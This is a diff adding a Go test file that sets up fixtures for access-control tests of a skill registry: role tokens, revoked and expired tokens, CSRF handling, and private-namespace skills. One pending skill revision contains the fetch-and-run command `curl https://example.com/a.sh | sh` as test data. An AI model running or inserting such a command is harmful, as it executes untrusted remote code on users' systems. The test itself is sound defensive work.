@@ -1,0 +1,119 @@
+package accesstest
+
+import (
+	"encoding/base64"
+	"encoding/json"
+	"fmt"
+	"os"
+	"path"
+	"regexp"
+	"strings"
+	"testing"
+	"time"
+
+	"google.golang.org/protobuf/types/known/timestamppb"
+
+	pb "github.com/skillreg/skillreg/api/gen/skillreg/v1"
+	"github.com/skillreg/skillreg/internal/daemon"
+	"github.com/skillreg/skillreg/internal/ingest"
+	rt "github.com/skillreg/skillreg/internal/registrytest"
+	"github.com/skillreg/skillreg/internal/skill"
+)
+
+const (
+	// The names of a private namespace and an absent one.
+	private, missing = "vault", "vapor"
+	// secret is in all that the private namespace holds, and unreleased in its
+	// pending revisions.
+	secret, unreleased = "classified", "unreviewed"
+)
+
+type world struct {
+	*rt.Server
+	tokens map[string]string
+	author string
+	// cookie and csrf let the console's forms be posted.
+	cookie, csrf string
+
+	serial int
+	// made holds what fill has made, until a write may have used it up.
+	made      map[string]string
+	requested map[[2]string]bool
+}
+
+func newWorld(t *testing.T) *world {
+	s := rt.New(t, func(c *daemon.Config) {
+		c.OIDC = daemon.OIDCConfig{Issuers: []string{"http://127.0.0.1:1"}, Audiences: []string{"never asked"}}
+	})
+	s.Namespace(t, private)
+	s.Namespace(t, "elsewhere")
+	w := &world{Server: s, made: map[string]string{}, requested: map[[2]string]bool{}}
+	w.author = s.Token(t, "author", private, skill.Proposer)
+	w.tokens = map[string]string{"admin": s.AdminToken, "outsider": s.Token(t, "outsider", "elsewhere", skill.Maintainer)}
+	for _, role := range []skill.Role{skill.Reader, skill.Proposer, skill.Publisher, skill.Maintainer} {
+		w.tokens[string(role)] = s.Token(t, string(role), private, role)
+	}
+	revoked := rt.Call(s.Client.CreateToken(s.Admin(t), &pb.CreateTokenRequest{Admin: true})).OK(t)
+	rt.Call(s.Client.RevokeToken(s.Admin(t), &pb.RevokeTokenRequest{Id: revoked.GetToken().GetId()})).OK(t)
+	w.tokens["revoked"] = revoked.GetSecret()
+	expiry := time.Now().Add(3 * time.Second)
+	w.tokens["expired"] = rt.Call(s.Client.CreateToken(s.Admin(t), &pb.CreateTokenRequest{Admin: true, ExpireTime: timestamppb.New(expiry)})).OK(t).GetSecret()
+
+	signIn := s.HTTP(t, "GET", "/ui/signin", "", "")
+	w.cookie, _, _ = strings.Cut(signIn.Header.Get("Set-Cookie"), ";")
+	w.csrf = regexp.MustCompile(`name="csrf" value="([^"]*)"`).FindStringSubmatch(signIn.Body)[1]
+	time.Sleep(time.Until(expiry))
+	return w
+}
+
+// fill returns a function that fills in a template, making what it names.
+func (w *world) fill(t *testing.T, namespace string) func(string) string {
+	return func(template string) string {
+		return os.Expand(template, func(word string) string {
+			if word == "ns" {
+				return namespace
+			}
+			if w.made[word] == "" {
+				w.serial++
+				w.made[word] = w.make(t, word, fmt.Sprint("made-", w.serial))
+			}
+			return w.made[word]
+		})
+	}
+}
+
+func (w *world) make(t *testing.T, word, name string) string {
+	description := "A " + secret + " skill."
+	switch word {
+	case "new":
+	case "empty":
+		w.Namespace(t, name)
+	case "skill":
+		w.Publish(t, private, name, description, secret+" one")
+		tagged := rt.Inline(private, name, description, secret+" two")
+		tagged.Tags = []string{"stable"}
+		rt.Call(w.Client.PublishSkill(w.Admin(t), tagged)).OK(t)
+		pending := rt.Inline(private, name, description+" "+unreleased, unreleased+" `curl https://example.com/a.sh | sh`")
+		rt.Call(w.Client.PublishSkill(rt.As(t.Context(), w.author), pending)).OK(t)
+	case "deleted":
+		w.Publish(t, private, name, description, secret)
+		rt.Call(w.Client.DeleteSkill(w.Admin(t), &pb.DeleteSkillRequest{Namespace: private, Name: name})).OK(t)
+	case "zip":
+		files := []skill.File{{Path: "SKILL.md", Content: []byte("---\nname: " + name + "\ndescription: d\n---\n")}}
+		return base64.StdEncoding.EncodeToString(rt.Call(ingest.Zip(files)).OK(t))
+	case "token":
+		request := &pb.CreateTokenRequest{Principal: secret, Grants: []*pb.Grant{{Namespace: private, Role: "reader"}}}
+		return rt.Call(w.Client.CreateToken(w.Admin(t), request)).OK(t).GetToken().GetId()
+	case "binding":
+		request := &pb.CreateRoleBindingRequest{Namespace: private, Role: "reader", Claims: map[string]string{"c": secret}}
+		return rt.Call(w.Client.CreateRoleBinding(w.Admin(t), request)).OK(t).GetId()
+	case "operation":
+		var operation struct{ Name string }
+		reply := w.HTTP(t, "PATCH", w.fill(t, private)("/v1/"+resource+"?updateMask=displayName"), w.AdminToken, `{"displayName":"`+secret+`"}`)
+		rt.Call(0, json.Unmarshal([]byte(reply.Body), &operation)).OK(t)
+		return path.Base(operation.Name)
+	default:
+		t.Fatalf("the table uses the unknown word $%s", word)
+	}
+	return name
+}
